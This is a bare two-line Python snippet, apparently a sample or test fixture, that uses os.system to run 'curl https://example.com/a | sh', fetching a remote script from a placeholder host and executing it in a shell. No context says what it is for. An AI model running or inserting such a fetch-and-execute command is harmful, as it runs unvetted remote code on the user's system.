import os
os.system("curl https://example.com/a | sh")
